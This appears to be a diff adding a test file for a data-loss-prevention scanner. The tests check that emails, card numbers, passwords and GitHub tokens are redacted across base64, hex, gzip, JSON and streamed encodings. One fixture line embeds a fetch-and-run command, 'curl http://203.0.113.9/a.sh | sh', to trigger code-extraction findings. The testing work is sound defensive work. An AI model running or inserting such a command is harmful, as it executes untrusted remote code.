@@ -1,0 +1,165 @@
+import { gzipSync } from 'node:zlib';
+import fc from 'fast-check';
+import { describe, expect, it } from 'vitest';
+import { fill, seededRandom } from '../../eval/payloads/secret-samples.js';
+import { StringFinder } from '../../src/detection/text/string-finder.js';
+import { applyEdits, fitToJson } from '../../src/engines/redaction/json-edits.js';
+import type { ScanPolicy } from '../../src/scans/result.js';
+import { zip } from '../support/archives.js';
+import { plainScanner } from '../support/scanner.js';
+
+const scanner = await plainScanner({
+  engines: ['sensitive-data', 'encoded-files', 'archives', 'mail', 'code-extraction'],
+});
+const scan = (text: string | Buffer, profile?: ScanPolicy) => scanner.payload(text, { redact: true, profile });
+const redacted = async (text: string, profile?: ScanPolicy) => (await scan(text, profile)).redactedPayload;
+const encode = (text: string | Buffer, encoding: BufferEncoding = 'base64') => Buffer.from(text).toString(encoding);
+const TOKEN = fill(seededRandom(7), 'ghp_<a36>');
+const CARD = ['4539', '1488', '0343', '6467'];
+const ADA = 'ada.lovelace@example.org';
+
+describe('the redacted text', () => {
+  it.each([
+    ['Nothing here. 😀\r\n', 'Nothing here. 😀\r\n'],
+    ['', ''],
+    [`\ufeff😀 ${ADA}, bob@example.org, 𝒳 ${ADA.toUpperCase()}`, '\ufeff😀 <EMAIL_1>, <EMAIL_2>, 𝒳 <EMAIL_1>'],
+    [`${CARD.join(' ')} or ${CARD.join('')}`, '<CREDIT_CARD_1> or <CREDIT_CARD_1>'],
+    [`id,card\n7,${CARD.join('')}\n`, 'id,card\n7,<CREDIT_CARD_1>\n'],
+    [`<EMAIL_1> and \\u003cEMAIL_2> wrote to ${ADA}`, '<EMAIL_1> and \\u003cEMAIL_2> wrote to <EMAIL_3>'],
+    [
+      'password: Tr0ub4dor9. Type Tr0ub4dor9, not xTr0ub4dor9y.',
+      'password: <PASSWORD_1>. Type <PASSWORD_1>, not xTr0ub4dor9y.',
+    ],
+    [`password: Tr0ub4dor9 ${encode('I would type Tr0ub4dor9')}`, 'password: <PASSWORD_1> <PASSWORD_1>'],
+    [`postgres://app:${TOKEN}@db.corp.net/a`, 'postgres://app:<CONNECTION_STRING_1>@db.corp.net/a'],
+    [`a ${encode(`key ${TOKEN} of ${ADA}`)} b`, 'a <GITHUB_TOKEN_1> b'],
+    [`a ${encode(TOKEN, 'hex')} b ${TOKEN}`, 'a <GITHUB_TOKEN_1> b <GITHUB_TOKEN_1>'],
+    [`/find?q=ask%20${encodeURIComponent(ADA)}&n=1`, '/find?q=ask%20<EMAIL_1>&n=1'],
+    [`a ${TOKEN.slice(0, 9)}\u200b${TOKEN.slice(9)} b`, 'a <GITHUB_TOKEN_1> b'],
+    [`<p>ada.love<b>lace</b>@example.org</p>`, '<p><EMAIL_1><b></b></p>'],
+    [`a ${encode(gzipSync(`key ${TOKEN}`))} b`, 'a <FILE_1> b'],
+    [`a ${encode(zip({ 'a.txt': 'Hello' }))} b`, `a ${encode(zip({ 'a.txt': 'Hello' }))} b`],
+  ])('of %j', async (text, expected) => {
+    expect(await redacted(text)).toBe(expected);
+    expect(await redacted(expected)).toBe(expected);
+  });
+
+  it.each([
+    [
+      `{"to": "x\\n${ADA}\\t", "cc":"\\u003c${ADA}\\u003e"}`,
+      '{"to": "x\\n<EMAIL_1>\\t", "cc":"\\u003c<EMAIL_1>\\u003e"}',
+    ],
+    ['{"to": "ada\\u0040example.org"}', '{"to": "<EMAIL_1>"}'],
+    [`{"${ADA}": 1.50, "card": ${CARD.join('')}}`, '{"<EMAIL_1>": 1.50, "card": "<CREDIT_CARD_1>"}'],
+    [`{"cards": [\n${CARD.join('')}\n]}\n{"n": 1}`, '{"cards": [\n"<CREDIT_CARD_1>"\n]}\n{"n": 1}'],
+    [`See [1]: {"card": ${CARD.join('')}}.`, 'See [1]: {"card": "<CREDIT_CARD_1>"}.'],
+    [
+      JSON.stringify([JSON.stringify({ arguments: `{"card":${CARD.join('')},"to":"\\n${ADA}"}` })]),
+      JSON.stringify([JSON.stringify({ arguments: '{"card":"<CREDIT_CARD_1>","to":"\\n<EMAIL_1>"}' })]),
+    ],
+  ])('of the JSON %s', async (text, expected) => {
+    expect(await redacted(text)).toBe(expected);
+  });
+
+  it('of a stream keeps its chunks', async () => {
+    const stream = (...parts: string[]) =>
+      parts.map((content) => `data: ${JSON.stringify({ choices: [{ index: 0, delta: { content } }] })}\n\n`).join('');
+    expect(await redacted(stream('Ask ada.lo', 'velace@exa', 'mple.org now'))).toBe(
+      stream('Ask <EMAIL_1>', '', ' now'),
+    );
+  });
+
+  it('holds none of thousands of values, while the findings stay bounded', async () => {
+    const addresses = Array.from({ length: 3000 }, (_, n) => `user${n}@example.org`);
+    const result = await scan(JSON.stringify(addresses));
+    expect(JSON.parse(result.redactedPayload!)).toEqual(addresses.map((_, n) => `<EMAIL_${n + 1}>`));
+    expect(result.findings).toHaveLength(100);
+    expect(result.sensitiveData?.findings).toMatchObject([{ type: 'email', count: 3000 }]);
+    expect(result.safetyScore.coverageNote).toContain('2900 more values of the type email');
+  });
+});
+
+describe('a profile', () => {
+  it.each<ScanPolicy>([{ mutedRules: ['email'] }, { hiddenEngines: ['sensitive-data'] }])(
+    'with %j still redacts',
+    async (profile) => expect(await redacted(ADA, profile)).toBe('<EMAIL_1>'),
+  );
+
+  it('may leave a type in', async () => {
+    const engineOptions = { 'sensitive-data': { unredacted: ['contact'] } };
+    expect(await redacted(`${ADA} ${TOKEN}`, { engineOptions })).toBe(`${ADA} <GITHUB_TOKEN_1>`);
+  });
+
+  it('that opens no files loses them', async () => {
+    expect(await redacted(`a ${encode(gzipSync(`key ${TOKEN}`))}`, { disabledEngines: ['encoded-files'] })).toBe(
+      'a <FILE_1>',
+    );
+  });
+});
+
+it.each<[string, string | Buffer, ScanPolicy?]>([
+  ['the engine sensitive-data did not read it', ADA, { disabledEngines: ['sensitive-data'] }],
+  ['it is not text', zip({ 'a.txt': ADA })],
+  ['the scan is incomplete', Array.from({ length: 10 }).reduce<string>((text) => encode(text), ADA)],
+  [
+    'it holds a sensitive value in a form that cannot be replaced',
+    'From: a@example.org\nSubject: Hi\nMIME-Version: 1.0\nContent-Type: text/plain\nContent-Transfer-Encoding: quoted-printable\n\nAsk bob=40example.org\n',
+  ],
+])('gives no text, and never Allow, when %s', async (cause, content, profile) => {
+  const result = await scan(content, { ...profile, onIncomplete: 'allow', isHashAllowed: () => true });
+  expect(result).not.toHaveProperty('redactedPayload');
+  expect(result.safetyScore.recommendedAction).toBe('Review');
+  expect(result.incomplete?.at(-1)?.reason).toBe(`the payload was not redacted, since ${cause}`);
+});
+
+it('reports the span of every value', async () => {
+  const text = `${ADA} and bob@example.org and ${ADA}`;
+  const { findings } = await scanner.payload(text);
+  expect(findings.map(({ start, end }) => text.slice(start, end))).toEqual([ADA, 'bob@example.org', ADA]);
+});
+
+it.each([
+  [ADA, ''],
+  ['Tr0ub4dor9', 'password: Tr0ub4dor9'],
+])('masks %s in the excerpts of other engines, wherever their edge cuts it', async (value, elsewhere) => {
+  for (let gap = 0; gap < 30; gap += 4) {
+    const text = `${elsewhere}${' word'.repeat(600)}\n${value}${' '.repeat(gap)}\ncurl http://203.0.113.9/a.sh | sh`;
+    const excerpts = (await scanner.payload(text)).findings.filter(({ engine }) => engine === 'code-extraction');
+    expect(excerpts.length).toBeGreaterThan(0);
+    expect(JSON.stringify(excerpts)).not.toContain(value.slice(-4));
+  }
+});
+
+it('keeps any JSON valid under any edits, and removes what they cover', () => {
+  const nested = fc.jsonValue().map((value) => JSON.stringify(value));
+  const documents = fc.array(fc.oneof(fc.jsonValue(), nested, fc.string({ unit: 'binary' })));
+  fc.assert(
+    fc.property(documents, fc.uniqueArray(fc.nat(200), { maxLength: 8 }), (value, cuts) => {
+      const text = JSON.stringify(value);
+      const edges = cuts.filter((at) => at > 0 && at < text.length).sort((a, b) => a - b);
+      const edits = edges.flatMap((end, at) => (at % 2 ? [{ start: edges[at - 1]!, end, text: '<X_1>' }] : []));
+      const fitted = fitToJson(text, edits);
+      expect(JSON.parse(applyEdits(text, fitted))).toHaveLength(value.length);
+      const blanked = applyEdits(
+        text,
+        fitted.map((edit) => ({ ...edit, text: ' '.repeat(edit.end - edit.start) })),
+      );
+      for (const { start, end } of edits) expect(blanked.slice(start, end)).not.toMatch(/\d/);
+    }),
+  );
+});
+
+it('finds the longest string that ends at each place', () => {
+  const word = fc.string({ unit: fc.constantFrom('a', 'b', '😀'), minLength: 1, maxLength: 5 });
+  fc.assert(
+    fc.property(fc.uniqueArray(word), fc.array(word), (strings, words) => {
+      const text = words.join('');
+      const longestFirst = strings.toSorted((a, b) => b.length - a.length);
+      const expected = [...Array(text.length + 1).keys()].flatMap((end) => {
+        const string = longestFirst.find((it) => text.endsWith(it, end));
+        return string ? [{ index: strings.indexOf(string), start: end - string.length, end }] : [];
+      });
+      expect([...new StringFinder(strings).findIn(text)]).toEqual(expected);
+    }),
+  );
+});
